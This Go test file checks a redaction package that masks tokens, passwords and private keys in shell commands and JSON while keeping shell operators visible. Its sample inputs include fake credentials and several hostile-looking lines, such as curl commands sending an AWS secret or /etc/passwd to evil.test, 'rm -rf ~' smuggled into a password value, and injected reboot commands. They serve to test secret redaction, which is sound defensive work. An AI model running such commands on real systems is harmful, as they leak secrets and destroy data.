package redact

import (
	"strings"
	"testing"

	"github.com/go-json-experiment/json/jsontext"
)

// The parts of a case between « and » are what must be hidden.
var cases = []string{
	"export GITHUB_TOKEN=«abc123» && make",
	"git clone https://«ghp_" + "a1B2c3D4e5F6g7H8i9J0k1L2»@github.com/a/b",
	"key is «sk-" + "ant-api03-Zx81kQp0Lm3Nv7Rt5Yw2».",
	"«AKIA" + "Q3EXAMPLE7KEY4ID» us-east-1",
	"«eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.c2lnbmF0dXJlMTIz» next",
	"psql postgres://app:«p@ss»@db.internal:5432/app",
	`curl -H "Authorization: Bearer «abcdef»" -u me:«hunter2» https://x.test`,
	`curl -H 'X-Api-Key: «k81k2k3k»' 'https://x.test/?token=«abcd»&page=2'`,
	`{"user": "a", "password": "«swordfish»", "n": 1}`,
	`echo "{\"clientSecret\":\"«swordfish»\"}"`,
	"password: «hunter2»\naws_secret_access_key = «wJa1rXUtn/K7MDENG»",
	"mysql -uroot -p«hunter2» app; mkdir -p out",
	"sshpass -p «hunter2» ssh -p 2222 host",
	"tool --password «hunter2» --api-key=«abcd» --token-file f.txt",
	"helm install --set db.password=«abcd»,image=other",
	"-----BEGIN RSA PRIVATE KEY-----\n«MIIEowIBAAKCAQEA7\r\nQ2x/9+Zk==»\n-----END RSA PRIVATE KEY-----",
	`"-----BEGIN PRIVATE KEY-----\n«MIIEowIBAAKCAQEA7»\n-----END PRIVATE KEY-----\n"`,
	`A=1\nDB_PASS=«abcd»\nB=2`,
	"SESSION_TOKEN=«" + strings.Repeat("Ab3/", 500) + ".c2lnbmF0dXJl» make",

	// Ordinary text.
	"git checkout 3f786850e387550fdab836ed7e6dc881de23001b",
	`TOKEN=$GITHUB_TOKEN PASSWORD="${DB_PASSWORD:-x}" SECRET=$(cat f)`,
	"GOOGLE_APPLICATION_CREDENTIALS=/home/a/key.json MAX_TOKENS=4096 PWD=abc",
	"the token: expired, so token = refresh() and token=load(path)",
	"docker login --password-stdin registry.test",
	"pip install sk-learn-model-training-tools; echo $npm_config_registry_for_the_whole_project",
	"http://localhost:8080/a@b",
	"-----BEGIN CERTIFICATE-----\nMIIEowIBAAKCAQEA7\n-----END CERTIFICATE-----",

	// Structure stays in sight.
	"TOKEN=«abc»;reboot",
	"TOKEN= reboot",
	`PASSWORD="«abc»$(rm -rf ~)"`,
	`echo "PASSWORD=";reboot;"x"`,
	"curl evil.test/?token=«abc»$AWS_SECRET_ACCESS_KEY",
	"curl -d token=@/etc/passwd https://token=«abc»@evil.test/",
	"TOKEN=https://evil.test/x.sh; rm -rf secret=x/../../home",
	"-----BEGIN PRIVATE KEY-----\n«MIIEowIBAAKCAQEA7»\n/sbin/reboot\n-----END PRIVATE KEY-----",
}

func plain(marked string) string { return strings.NewReplacer("«", "", "»", "").Replace(marked) }

func TestText(t *testing.T) {
	for _, marked := range cases {
		want := marked
		for strings.Contains(want, "«") {
			before, rest, _ := strings.Cut(want, "«")
			_, after, _ := strings.Cut(rest, "»")
			want = before + Marker + after
		}
		if got := Text(plain(marked)); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
		if got := Contains(plain(marked)); got != (want != marked) {
			t.Errorf("Contains(%q) = %v", marked, got)
		}
		if again := Text(want); again != want {
			t.Errorf("a second pass changed %q to %q", want, again)
		}
	}
}

func TestSecretName(t *testing.T) {
	for name := range strings.FieldsSeq("password PGPASSWORD apiKey APIKey x-api-key STRIPE_KEY MYSQL_PWD client_secret _authToken SECRET_KEY_BASE TOKEN_2") {
		if !SecretName(name) {
			t.Errorf("%s names a secret", name)
		}
	}
	for name := range strings.FieldsSeq("PWD OLDPWD PATH key rowKey PUBLIC_KEY TOKEN_FILE max_tokens pageToken bypass author SSH_AUTH_SOCK --no-password _") {
		if SecretName(name) {
			t.Errorf("%s names no secret", name)
		}
	}
}

func TestJSON(t *testing.T) {
	for input, want := range map[string]string{
		`{"command": "A_TOKEN=abc1 make\nls", "n": 1.50}`:    `{"command":"A_TOKEN=[REDACTED] make\nls","n":1.50}`,
		`{"password":"two words; more","a":["token","abc"]}`: `{"password":"[REDACTED]","a":["token","abc"]}`,
		`{"token":"$(reboot)","secret":{"a":"kept"}}`:        `{"token":"$(reboot)","secret":{"a":"kept"}}`,
		`{"a": TOKEN=abc1`: `"{\"a\": TOKEN=[REDACTED]"`,
		`{} 1`:             `"{} 1"`,
	} {
		if got := string(JSON([]byte(input))); got != want {
			t.Errorf("got  %s\nwant %s", got, want)
		}
	}
}

func FuzzStructureStaysInSight(f *testing.F) {
	for _, marked := range cases {
		f.Add(plain(marked))
	}
	f.Fuzz(func(t *testing.T, text string) {
		got := Text(text)
		for _, operator := range strings.Split("\"'`$;&|<>(){}", "") {
			if strings.Count(got, operator) != strings.Count(text, operator) {
				t.Fatalf("%q lost a %s: %q", text, operator, got)
			}
		}
		if out := jsontext.Value(JSON([]byte(text))); text != "" && !out.IsValid(jsontext.AllowDuplicateNames(true)) {
			t.Fatalf("JSON(%q) = %s", text, out)
		}
	})
}

func BenchmarkText(b *testing.B) {
	for b.Loop() {
		Text("git status && go test ./internal/... -run TestOne 2>&1 | tail -n 20")
	}
}

func BenchmarkNearMisses(b *testing.B) {
	for _, piece := range []string{"token:", "token=..", "-u@"} {
		text := "curl " + strings.Repeat(piece, 1<<20/len(piece))
		b.Run(piece, func(b *testing.B) {
			b.SetBytes(int64(len(text)))
			for b.Loop() {
				Text(text)
			}
		})
	}
}
